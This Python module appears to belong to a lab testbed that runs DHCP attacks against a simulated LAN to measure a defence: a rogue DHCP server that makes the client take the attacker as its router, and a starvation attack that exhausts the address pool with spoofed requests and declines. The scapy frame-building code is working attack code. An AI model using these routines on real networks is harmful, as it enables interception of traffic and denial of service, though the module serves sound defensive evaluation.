"""The attacks on a host that asks for an address."""

import time
from collections.abc import Iterator
from contextlib import suppress
from dataclasses import replace
from typing import Any

from scapy.layers.dhcp import BOOTP, DHCP
from scapy.layers.inet import IP, UDP
from scapy.layers.l2 import Ether

from passgate.errors import UserError
from passgate.lab.experiments.lan_spoofing.attacker import kind_of, readdressed
from passgate.lab.experiments.lan_spoofing.scenario import ATTACKER, CLIENT, SERVER, VICTIM, Arm, Effect
from passgate.lab.experiments.lan_spoofing.stage import Stage
from passgate.lab.lan.dhcp import LEASE_SECONDS
from passgate.lab.lan.spec import SUBNET
from passgate.wire.lan.cll import BROADCAST, Kind
from passgate.wire.lan.dhcp import CLIENT_PORT, FROM_CLIENT, FROM_SERVER, SERVER_PORT, Envelope, Message, Type

_ROGUE_LEASE = str(SUBNET[250])
_ETHERNET_BYTES = 14


def serve_dhcp(stage: Stage) -> Effect:
    """Harm: the client takes the attacker for its router. The real server is off, so there is no race."""
    lan = stage.lan
    watch = stage.watch(CLIENT)
    lan.start_dhcp_client(CLIENT)
    _answer(stage, _hear_client(stage), "offer")
    # The client now asks for what was offered; or it has seen no offer, and starts again.
    second = _hear_client(stage)
    if _message_in(second).type == Type.REQUEST:
        _answer(stage, second, "ack")
        lan.wait_for_lease(CLIENT)
    watch.wait_until_judged()
    lan.stop(CLIENT, "udhcpc")
    fooled = any(it.router == lan.address(ATTACKER) for it in lan.leases_taken(CLIENT))
    return watch.effect(int(fooled), 1, stage.arrivals()[1])


def starve_dhcp(stage: Stage) -> Effect:
    """Harm: an honest client gets no address."""
    lan = stage.lan
    lan.start_dhcp_server(SERVER)
    watch = stage.watch(SERVER)
    for number, address in enumerate(lan.spec.pool):
        for frame in _requests(stage, number, address):
            stage.attacker.send(stage.attacker.disguises(frame, SERVER, posing_as=VICTIM))
            stage.attacker.send(_secured_requests(stage, frame))
    watch.wait_until_judged()
    effect = watch.effect(0, 1, stage.arrivals()[1])

    lan.start_dhcp_client(CLIENT)
    server, refusal = lan.daemons[SERVER, "dnsmasq"], f"{lan.ethernet(CLIENT)} no address available"
    with suppress(UserError):  # a client that hears nothing at all is starved too
        lan.wait_until(lambda: lan.leases_taken(CLIENT) or refusal in server.output, "an answer")
    served = any(it.server == lan.address(SERVER) for it in lan.leases_taken(CLIENT))
    held = sum(mac != lan.ethernet(CLIENT) for mac in lan.leases_given(SERVER).values())
    return replace(effect, harm=int(not served), addresses=held)


def _hear_client(stage: Stage) -> bytes:
    def is_its_dhcp(frame: bytes) -> bool:
        plain = frame[12:14] == b"\x08\x00" and frame[36:38] == SERVER_PORT.to_bytes(2)
        return frame[6:12] == stage.attacker.mac_of(CLIENT) and (plain or kind_of(frame) == Kind.DHCP)

    return stage.attacker.wait_for(is_its_dhcp, "the client's DHCP")


def _message_in(frame: bytes) -> Message:
    return Message.decode(Envelope.decode(frame).packet if kind_of(frame) else frame[_ETHERNET_BYTES:])


def _answer(stage: Stage, question: bytes, kind: str) -> None:
    attacker, own = stage.attacker, stage.lan.address(ATTACKER)
    client, asked = question[6:12], BOOTP(_message_in(question).fixed)
    bootp = BOOTP(op=2, xid=asked.xid, yiaddr=_ROGUE_LEASE, chaddr=client)
    options = {
        "server_id": own,
        "router": own,
        "subnet_mask": str(SUBNET.netmask),
        "lease_time": LEASE_SECONDS,
    }
    frame = readdressed(_dhcp_frame(own, bootp, kind, options), client, attacker.mac)
    attacker.catch_up()  # what the client sends from now on comes after this answer
    for _ in range(stage.attempts):
        attacker.send(attacker.disguises(frame, CLIENT, posing_as=SERVER))
        if kind_of(question):
            timestamp = Envelope.decode(question).timestamp
            envelope = Envelope(
                client, attacker.mac_of(SERVER), FROM_SERVER, timestamp, (), frame[_ETHERNET_BYTES:]
            )
            attacker.send([envelope.seal(attacker.dhcp_key)])


def _requests(stage: Stage, number: int, address: str) -> Iterator[bytes]:
    """Each asks for the address in a new name, or would have the server give it up."""
    own, invented = stage.attacker.mac, bytes([2, 0, 0, 0xBA, 0xD0, number])
    wish = {"server_id": stage.lan.address(SERVER), "requested_addr": address}
    for source, client, kind, options in (
        (invented, invented, "request", wish),
        (own, invented, "request", wish),
        (own, own, "request", wish | {"client_id": b"\0" + invented}),
        (own, own, "decline", wish),
    ):
        frame = _dhcp_frame("0.0.0.0", BOOTP(xid=number, chaddr=client), kind, options)
        yield readdressed(frame, BROADCAST, source)


def _secured_requests(stage: Stage, frame: bytes) -> Iterator[bytes]:
    attacker, source = stage.attacker, frame[6:12]
    if attacker.arm is not Arm.PLAIN:
        for base in dict.fromkeys([attacker.base, replace(attacker.base, mac=source)]):
            envelope = Envelope(
                BROADCAST, source, FROM_CLIENT, time.time_ns(), (base,), frame[_ETHERNET_BYTES:]
            )
            yield envelope.seal(attacker.dhcp_key)


def _dhcp_frame(source: str, bootp: BOOTP, kind: str, options: dict[str, Any]) -> bytes:
    ports = (CLIENT_PORT, SERVER_PORT) if bootp.op == 1 else (SERVER_PORT, CLIENT_PORT)
    headers = IP(src=source, dst="255.255.255.255") / UDP(sport=ports[0], dport=ports[1])
    message = bootp / DHCP(options=[("message-type", kind), *options.items(), "end"])
    return bytes(Ether(dst=BROADCAST, src=BROADCAST) / headers / message)
